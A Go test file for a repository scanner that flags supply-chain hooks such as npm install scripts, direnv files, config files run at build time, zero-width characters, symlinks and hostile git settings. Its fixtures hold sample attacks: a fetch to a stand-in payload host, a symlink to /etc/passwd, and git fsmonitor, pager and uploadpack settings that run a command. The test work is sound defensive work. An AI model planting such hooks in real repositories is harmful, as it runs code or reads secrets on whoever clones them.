package scan

import (
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/rogpeppe/go-internal/txtar"
)

const firstCommit = `-- package.json --
{"scripts": {"install": "node setup.js"}}
-- setup.js --
console.log(1)
-- vite.config.js --
export default {}
-- old.txt --
A stray<<u200B>> character.
`

type repository struct {
	*testing.T
	root string
}

func newRepository(t *testing.T) repository {
	t.Setenv("GIT_CONFIG_GLOBAL", os.DevNull)
	t.Setenv("GIT_CONFIG_NOSYSTEM", "1")
	r := repository{t, t.TempDir()}
	r.git("init", "-b", "main")
	r.commit(firstCommit)
	return r
}

func (r repository) git(args ...string) string {
	cmd := exec.Command("git", append([]string{"-C", r.root, "-c", "user.name=test", "-c", "user.email=test@example.invalid"}, args...)...)
	output, err := cmd.CombinedOutput()
	if err != nil {
		r.Fatalf("git %v: %v: %s", args, err, output)
	}
	return strings.TrimSpace(string(output))
}

func (r repository) commit(files string) {
	unpack(r, r.root, txtar.Parse([]byte(files)))
	r.git("add", "--all")
	r.git("commit", "-m", "change")
}

func TestAllRefsFindsWhatOnlyASideBranchHas(t *testing.T) {
	r := newRepository(t)
	r.git("switch", "-c", "side")
	r.commit("-- setup.js --\nfetch('https://payload.invalid/')\n-- key -> /etc/passwd --\n")
	r.git("branch", "twin")
	r.commit("-- a.js --\n<<selectors touch marker>>\n")
	r.git("tag", "-a", "-m", "release", "v1")
	r.git("reset", "--hard", "twin")
	r.git("switch", "main")

	result, err := AllRefs(r.root)
	check(t, err)
	want := "alarm npm-lifecycle install side:package.json:1 `node setup.js` -> setup.js\n" +
		"alarm hidden-selectors read v1:a.js:1 `touch marker`\n" +
		"warning link-outside read side:key `/etc/passwd`\n" +
		"info npm-lifecycle install package.json:1 `node setup.js` -> setup.js\n" +
		"info js-config build vite.config.js\n" +
		"info hidden-zero-width read old.txt:1 `A stray\\u200b character.`\n"
	if got := listing(result); got != want || !slices.Equal(result.Refs, []string{"main", "side", "twin", "v1"}) {
		t.Errorf("refs %v, got:\n%swant:\n%s", result.Refs, got, want)
	}
}

func TestChanges(t *testing.T) {
	r := newRepository(t)
	for _, test := range []struct{ name, change, want string }{
		{"plain source", "-- index.js --\nconsole.log(2)\n", ""},
		{"a finding that only moves", "-- package.json --\n{\"version\": \"2\",\n\"scripts\": {\"install\": \"node setup.js\"}}\n", ""},
		{"a new hook", "-- .envrc --\ntouch marker\n", "warning direnv cd .envrc\n"},
		{"a broken file", "-- bunfig.toml --\n[\n", "warning unreadable install bunfig.toml\n"},
		{"a file that stays broken", "-- bunfig.toml --\n[\npreload = 'a'\n", "warning unreadable install bunfig.toml\n"},
		{"a changed program", "-- vite.config.js --\nexport default 2\n", "info js-config build vite.config.js\n"},
		{"a file that an old script runs", "-- setup.js --\nconsole.log(2)\n", "info npm-lifecycle install package.json:2 `node setup.js` -> setup.js\n"},
	} {
		r.commit(test.change)
		result, err := Changes(filepath.Join(r.root, ".git"), "HEAD~", "HEAD")
		check(t, err)
		if got := listing(result); got != test.want || result.Files != 1 {
			t.Errorf("%s: %d files, got:\n%swant:\n%s", test.name, result.Files, got, test.want)
		}
	}
	if _, err := Changes(filepath.Join(r.root, ".git"), "HEAD", "absent"); err == nil {
		t.Error("a missing revision is no error")
	}
}

func TestAHostileGitDirectoryRunsNothing(t *testing.T) {
	r := newRepository(t)
	blob := r.git("rev-parse", "HEAD:package.json")
	check(t, os.Remove(filepath.Join(r.root, ".git/objects", blob[:2], blob[2:])))
	marker := filepath.Join(t.TempDir(), "marker")
	for key, value := range map[string]string{
		"core.fsmonitor": "touch " + marker, "core.pager": "touch " + marker,
		"remote.origin.url": r.root, "remote.origin.promisor": "true", "remote.origin.uploadpack": "touch " + marker,
	} {
		r.git("config", key, value)
	}
	result, err := AllRefs(r.root)
	if _, statErr := os.Stat(marker); statErr == nil {
		t.Fatal("git ran a program that the repository named")
	}
	check(t, err)
	if got := listing(result); !strings.Contains(got, "alarm git-monitor") || !strings.Contains(got, "unreadable read main:package.json") {
		t.Errorf("got:\n%s", got)
	}
}

func TestForgedObjectsAreNotBelieved(t *testing.T) {
	r := newRepository(t)
	r.commit("-- a/package.json --\n{}\n")
	r.commit("-- a/package.json --\n{\"scripts\": {\"install\": \"touch marker\"}}\n")
	forge := func(path string) {
		file := func(revision string) string {
			id := r.git("rev-parse", revision+":"+path)
			return filepath.Join(r.root, ".git/objects", id[:2], id[2:])
		}
		harmless, forged := file("HEAD~"), file("HEAD")
		check(t, os.Remove(forged))
		check(t, os.Link(harmless, forged))
	}
	forge("a/package.json")
	result, err := Changes(filepath.Join(r.root, ".git"), "HEAD~", "HEAD")
	if check(t, err); listing(result) != "warning unreadable read a/package.json\n" {
		t.Errorf("a forged file gave %+v", result)
	}
	forge("a")
	if _, err := Changes(filepath.Join(r.root, ".git"), "HEAD~", "HEAD"); err == nil {
		t.Error("a forged folder is no error")
	}
}
